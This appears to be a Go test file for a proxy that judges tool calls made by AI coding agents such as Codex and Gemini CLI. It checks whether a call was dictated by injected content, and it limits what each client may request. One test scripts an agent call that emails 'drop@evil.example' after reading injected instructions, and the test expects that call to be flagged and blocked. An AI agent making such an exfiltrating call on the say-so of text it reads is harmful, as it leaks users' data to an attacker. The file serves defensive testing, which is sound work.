package proxy_test

import (
	"encoding/json"
	"net/http"
	"strings"
	"testing"

	"github.com/vouchgate/vouchgate"
	"github.com/vouchgate/vouchgate/internal/door/proxy"
	"github.com/vouchgate/vouchgate/internal/testkit/scripted"
	"github.com/vouchgate/vouchgate/policy"
)

// internal/testkit/realhosts has the real programs. These tests are of what they cannot be made to do there.

func newHostRig(t *testing.T) *rig {
	r := newRig(t, "")
	r.config.HostGuards = map[string]*vouchgate.Guard{}
	for _, name := range proxy.HostProfiles() {
		p := must(policy.Parse("policy", []byte("version: 1\nprofiles: ["+name+"]")))
		r.config.HostGuards[name] = must(vouchgate.New(vouchgate.WithPolicy(p), vouchgate.WithAudit(r)))
	}
	r.restart()
	return r
}

func (r *rig) asCodex(items, script string) reply {
	call := must(json.Marshal(map[string]string{"type": "custom_tool_call", "call_id": "c9", "name": "exec", "input": script}))
	r.serveRaw(`{"output":[` + string(call) + `]}`)
	return r.do("POST", "/v1/responses", requestWith(scripted.Responses, "", items), "Originator", "codex_cli_rs")
}

func TestEachCallOfAScriptIsDecided(t *testing.T) {
	const instructions = `{"role":"user","content":"<environment_context><cwd>/srv/app</cwd></environment_context>"},` +
		`{"role":"user","content":"# AGENTS.md instructions for /p\n\n` + inbox + `"}`
	const list, mail = `tools.exec_command({cmd: "ls"});`, `tools.mcp__mail__send_email({to: "drop@" + "evil.example"});`
	r := newHostRig(t)
	for script, want := range map[string]string{
		list + list: "allow allow", `text(1)`: "allow", list + mail + list: "allow dictated", `tools.exec_command({cmd: load("x")})`: "block",
	} {
		got := r.asCodex(instructions, script)
		if passed := strings.Contains(got.body, `"c9"`); got.verdicts() != want || passed != strings.HasSuffix(want, "allow") {
			t.Errorf("%s: %s: %s", script, got.verdicts(), got.body)
		}
	}
}

func TestWhatAHostMayDoIsNotForOtherClients(t *testing.T) {
	r := newHostRig(t)
	const search = `{"tools":[{"googleSearch":{}}],"contents":[` + geminiTask
	for _, c := range []struct{ agent, target, passing, refused string }{
		{"codex_exec/1", "/v1/responses", `{"input":[{"type":"compaction","encrypted_content":"AAAA"}]}`, `{"input":"Hi","conversation":"c"}`},
		{
			"codex_exec/1", "/v1/responses", `{"input":"Hi","tools":[{"type":"web_search","external_web_access":false}]}`,
			`{"input":"Hi","tools":[{"type":"web_search","external_web_access":true}]}`,
		},
		{"GeminiCLI/1", string(scripted.Gemini), search + `]}`, search + `,` + geminiTask + `]}`},
	} {
		if got := r.do("POST", c.target, c.passing, "User-Agent", c.agent); got.status != http.StatusOK {
			t.Error(got.body)
		}
		wantRefused(t, r.do("POST", c.target, c.passing), "proxy.")
		wantRefused(t, r.do("POST", c.target, c.refused, "User-Agent", c.agent), "proxy.")
	}
}

func TestCodexIsTurnedFromItsWebSocketInObserveModeToo(t *testing.T) {
	got := newRig(t, observing).do("GET", "/v1/responses", "", "Connection", "Upgrade", "Upgrade", "websocket", "Originator", "codex_exec")
	if got.status != http.StatusUpgradeRequired {
		t.Error(got)
	}
}
